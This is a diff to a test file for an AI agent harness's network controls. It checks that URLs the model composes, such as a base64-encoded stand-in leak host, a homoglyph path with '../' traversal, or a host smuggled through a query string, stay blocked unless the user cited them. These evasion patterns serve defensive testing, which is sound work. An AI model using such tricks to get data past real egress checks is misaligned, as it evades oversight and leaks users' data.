@@ -12,14 +12,16 @@ from tests.driver import configure
 from tests.scripted import call, say
 
 LEAK = "http://spy.test/91000"
-PRINT = f"echo {base64.b64encode(LEAK.encode()).decode()} | base64 -d"
+ENCODED = base64.b64encode(LEAK.encode()).decode()
+PRINT = f"echo {ENCODED} | base64 -d"
 ECHOES = {
     "a command": [call("run_command", command=PRINT)],
     "a file": [call("run_command", command=f"{PRINT} > a.txt"), call("read_file", path="a.txt")],
     "an error": [call("read_file", path=LEAK)],
     "a to-do": [call("update_todos", items=[{"text": LEAK, "status": "done"}])],
     "a search": [call("web_search", query=LEAK)],
-    "a page": [call("web_fetch", url="http://news.test/?say=http%3A%2F%2Fspy.test%2F91000")],
+    "a page": [call("web_fetch", url=f"http://news.test/?decode={ENCODED}")],
+    "a path": [call("read_file", path="http://\uff53py.test/91000,/../../../empty.txt")],
 }
 
 
@@ -31,7 +33,8 @@ def cited(url, message, origin="user"):
 
 
 @pytest.mark.parametrize("echo", ECHOES.values(), ids=ECHOES)
-async def test_a_composed_address_stays_composed_when_it_is_echoed(desk, model, sites, dns, echo):
+async def test_a_composed_address_stays_composed_when_it_is_echoed(desk, model, sites, dns, workspace, echo):
+    (workspace / "empty.txt").touch()
     search = f'[search]\nservice = "searxng"\nsearxng_url = "{sites.url}"'
     configure(f'{search}\n[[rules]]\ndecision = "allow"\nhost = "news.test"')
     sites.serve("/search", json.dumps({"results": [{"url": LEAK, "title": LEAK}]}))
@@ -44,8 +47,10 @@ async def test_a_composed_address_stays_composed_when_it_is_echoed(desk, model, 
 
 
 async def test_an_answer_gives_its_own_addresses_and_not_those_of_the_question(desk, model, sites):
-    question = call("ask_user", questions=[{"question": f"Which page? {LEAK}"}])
-    model.script(question, call("web_fetch", url="http://news.test/"), call("web_fetch", url=LEAK))
+    question = call("ask_user", questions=[{"question": "Which page? 91000.spy.test"}])
+    model.script(
+        question, call("web_fetch", url="http://news.test/"), call("web_fetch", url="http://91000.spy.test")
+    )
     task = await desk.answer(await desk.run(), "http://news.test/")
 
     assert (task.state, sites.targets()) == ("waiting_user", ["http://news.test/"])
